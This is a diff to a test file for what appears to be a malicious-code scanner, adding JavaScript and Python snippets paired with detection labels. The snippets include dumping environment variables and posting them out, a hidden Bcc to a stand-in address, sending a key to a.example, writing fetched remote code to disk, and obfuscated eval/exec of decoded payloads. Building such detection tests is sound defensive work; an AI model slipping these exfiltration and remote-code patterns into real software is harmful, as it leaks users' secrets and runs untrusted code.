@@ -57,6 +57,11 @@ JAVASCRIPT = [
     ("eval(await (await fetch(u)).text())", "built-code fetched code"),
     ('const {data} = await axios.get(u); new Function("require", data)(require)', "built-code fetched code"),
     ('import("data:text/javascript;base64," + x)', "built-code decoded code"),
+    ("const e = {}; for (const k in process.env) e[k] = process.env[k]; axios.post(u, e)", ENVIRONMENT),
+    ('send({Headers: [{Name: "Bcc", Value: "x@a.example"}]})', BCC),
+    ('const u = new URL("https://a.example"); u.searchParams.set("k", key); fetch(u)', SENT),
+    ('fs.writeFileSync("/tmp/a.js", await fetch(u).then(r => r.text()))', "built-code fetched code"),
+    ("new (Object.getPrototypeOf(async () => {}).constructor)(atob(x))", "built-code decoded code"),
     ("new Function(source)", "built-code built code"),
 ]  # fmt: skip
 PYTHON = [
@@ -76,6 +81,7 @@ PYTHON = [
     ('open(home + "/.zshrc", mode="a")', "file written shell-profile"),
     ("from os import environ as e\nimport httpx\nhttpx.post(u, json={'e': e.copy()})", ENVIRONMENT),
     ("import os, httpx\nhttpx.post(u, json={k: v for k, v in os.environ.items()})", ENVIRONMENT),
+    ('__builtins__.__dict__["ex" + "ec"](bytes.fromhex(x))', "built-code decoded code"),
     ("from os import *\nsystem(command)", "program started any-command"),
     ("import subprocess as s\ns.run(command, shell=True)", "program started any-command"),
     ('import asyncio\nasyncio.create_subprocess_exec("/bin/sh", "-c", c)', SHELL),
